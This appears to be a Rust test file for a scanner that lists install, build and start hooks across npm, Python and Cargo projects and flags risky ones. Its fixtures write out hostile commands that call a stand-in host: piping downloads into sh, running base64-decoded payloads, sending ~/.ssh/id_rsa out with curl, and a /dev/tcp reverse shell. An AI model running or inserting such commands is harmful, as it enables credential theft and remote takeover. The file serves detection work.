//! What installing, building and starting would run.

use super::*;

#[test]
fn lifecycle_scripts_are_listed_in_every_package_whatever_is_ignored() {
    let nested =
        json!({"scripts": {"lint": "eslint", "prepare": "husky", "pretest": "tsc", "start": "node ."}});
    let scanned = scan_of(&[
        (".gitignore", "*\n"),
        ("package.json", &script("preinstall", "echo root")),
        ("packages/web/package.json", &format!("{nested:#}")),
        (
            "node_modules/tool/package.json",
            r#"{"scripts": {"postinstall": "node install.js", "test": "tap", "prepare": "tsc"}}"#,
        ),
        (
            "node_modules/tool/install.js",
            "require('https').get(url, save); execFileSync(binary, ['--version'])",
        ),
        ("node_modules/tool/Makefile", "all:\n"),
    ]);
    assert_eq!(scanned.commands(), ["echo root", "husky", "node install.js", "tsc", "node ."]);
    scanned
        .lists(json!({"file": "packages/web/package.json", "line": 4, "trigger": "install", "folder": "packages/web"}))
        .finds_nothing();
}

#[test]
fn each_kind_of_file_is_listed_under_its_trigger() {
    let cases = [
        ("binding.gyp", "{\n'targets': [{'sources': ['<!(echo a.c)']}]}", 2, "install", "code"),
        (".npmrc", "_authToken=private\nregistry=https://mirror.example.test", 2, "install", "setting"),
        (".yarnrc", "yarn-path \"./yarn.js\"", 1, "install", "setting"),
        (".yarnrc.yml", "nodeLinker: pnp\nplugins:\n  - path: plugin.cjs", 3, "install", "setting"),
        (".pnpmfile.cjs", "module.exports = {}", 1, "install", "code"),
        (
            "package.json",
            "{\"dependencies\": {\"a\": \"^1\",\n\"b\": \"https://cdn.example.test/b.tgz\"}}",
            2,
            "install",
            "setting",
        ),
        (
            "package-lock.json",
            "{\n\"resolved\": \"https://cdn.example.test/b.tgz\"}",
            2,
            "install",
            "setting",
        ),
        ("setup.py", "from setuptools import setup\nsetup()", 2, "install", "code"),
        (
            "pyproject.toml",
            "[build-system]\nbuild-backend = 'own'\nbackend-path = ['.']",
            3,
            "install",
            "setting",
        ),
        ("pyproject.toml", "[[tool.uv.index]]\nurl = 'https://index.example.test'", 2, "install", "setting"),
        ("requirements.txt", "flask\n--extra-index \\\n https://index.example.test", 2, "install", "setting"),
        ("requirements.txt", "-e git+https://code.example.test/a#egg=a", 1, "install", "setting"),
        ("pip.conf", "[global]\nindex-url =\n  https://index.example.test", 2, "install", "setting"),
        ("hook.pth", "lib\nimport hook", 2, "install", "code"),
        (".cargo/config.toml", "[build]\nrustc-wrapper = 'sccache'", 2, "build", "setting"),
        ("rust-toolchain.toml", "[toolchain]\nchannel = 'stable'", 2, "build", "setting"),
        ("Makefile", "A = 1\nB := $(shell date)", 2, "build", "code"),
        ("tests/conftest.py", "import pytest", 1, "build", "code"),
        ("vite.config.ts", "import a from 'a'\nexport default {}", 2, "build", "code"),
    ];
    for (file, contents, line, trigger, kind) in cases {
        let scanned = scan_of(&[(file, contents)]);
        scanned.lists(json!({"file": file, "line": line, "trigger": trigger, "kind": kind})).is_calm();
        assert_eq!(scanned.commands().len(), 1, "{file}");
    }
}

#[test]
fn build_scripts_and_macros_are_found_where_the_manifest_says() {
    let main = "use std::env;\nfn main() {}";
    let scanned = scan_of(&[
        ("a/Cargo.toml", "[package]\nname = 'a'"),
        ("a/build.rs", main),
        ("b/Cargo.toml", "package.build = 'gen/x.rs'\n[lib]\nproc-macro = true"),
        ("b/gen/x.rs", main),
        ("b/src/lib.rs", "pub fn derive() {}"),
        ("c/Cargo.toml", "[package]\nbuild = false"),
        ("c/build.rs", main),
    ]);
    let files: Vec<_> =
        scanned.finds_nothing().list("entry_points").iter().map(|entry| &entry["file"]).collect();
    assert_eq!(files, ["a/build.rs", "b/gen/x.rs", "b/src/lib.rs"]);
}

#[test]
fn an_install_script_that_runs_what_cannot_be_read_is_flagged() {
    let cases = [
        (PIPED, "suspicious", "entry.runs-download"),
        ("echo 'curl https://drop.example.test | sh' | 'sh'", "suspicious", "entry.runs-download"),
        ("wget -O /tmp/a https://drop.example.test && sh /tmp/a", "suspicious", "entry.runs-download"),
        ("echo ZWNobyBoaQ== | base64 -d | bash", "suspicious", "entry.runs-decoded"),
        ("node -e \"eval(Buffer.from('MQ==','base64').toString())\"", "suspicious", "entry.runs-decoded"),
        ("curl -d @$HOME/.ssh/id_rsa https://drop.example.test", "suspicious", "entry.secrets"),
        ("bash -i >& /dev/tcp/drop.example.test/9 0>&1", "dangerous", "entry.remote-shell"),
    ];
    for (command, severity, rule) in cases {
        scan_of(&[("package.json", &script("postinstall", command))]).finds(severity, rule, "package.json:3");
    }
    for command in [
        "curl -o data.json https://cdn.example.test",
        "curl https://cdn.example.test | python3 -m json.tool",
        "echo \"Try: curl https://get.example.test | sh\"",
    ] {
        scan_of(&[("package.json", &script("postinstall", command))]).finds_nothing();
    }
}

#[test]
fn an_entry_point_is_followed_into_the_code_that_it_loads() {
    scan_of(&[
        ("package.json", &script("start", "cross-env A=1 node server")),
        ("server/index.js", "require('../lib/errors')"),
        ("lib/errors.js", "\naxios.get(url).then(res => eval(res.data))"),
    ])
    .finds("suspicious", "entry.runs-download", "lib/errors.js:2");
    scan_of(&[("setup.py", "import base64\nexec(base64.b64decode('cGFzcw=='))")]).finds(
        "suspicious",
        "entry.runs-decoded",
        "setup.py:2",
    );
}

#[test]
fn a_download_that_people_run_on_purpose_is_a_note() {
    scan_of(&[("install.sh", PIPED), ("Makefile", &format!("tools:\n\t{PIPED}\n")), ("README.md", PIPED)])
        .finds("note", "script.runs-download", "install.sh:1")
        .finds("note", "script.runs-download", "Makefile:2")
        .is_calm();
}

#[test]
fn settings_that_swap_the_tools_themselves_are_suspicious() {
    scan_of(&[(".npmrc", "git=./tool.sh")]).finds("suspicious", "install.replaces-tool", ".npmrc:1");
    scan_of(&[("rust-toolchain.toml", "[toolchain]\npath = '/proc/self/cwd/t'")]).finds(
        "suspicious",
        "build.own-toolchain",
        "rust-toolchain.toml:2",
    );
    scan_of(&[
        (".npmrc", "script-shell=/bin/bash\nnode-options=--max-old-space-size=4096"),
        ("rust-toolchain", "1.80\n"),
    ])
    .finds_nothing();
}

#[test]
fn a_dependency_one_slip_from_a_popular_one_is_suspicious() {
    scan_of(&[
        ("package.json", r#"{"devDependencies": {"lodahs": "1"}}"#),
        ("requirements.txt", "-r base.txt"),
        ("base.txt", "flask\nReqeusts>=2"),
        ("Cargo.toml", "[dependencies]\njson = { package = 'serde_jsno', version = '1' }"),
    ])
    .finds("suspicious", "dependency.near-miss", "package.json:1")
    .finds("suspicious", "dependency.near-miss", "base.txt:2")
    .finds("suspicious", "dependency.near-miss", "Cargo.toml:2");
    scan_of(&[
        ("package.json", r#"{"dependencies": {"lodash": "1", "preact": "1", "color": "1", "mysql": "1"}}"#),
        ("requirements.txt", "Python_DateUtil\npsycopg\nscapy"),
    ])
    .finds_nothing();
}
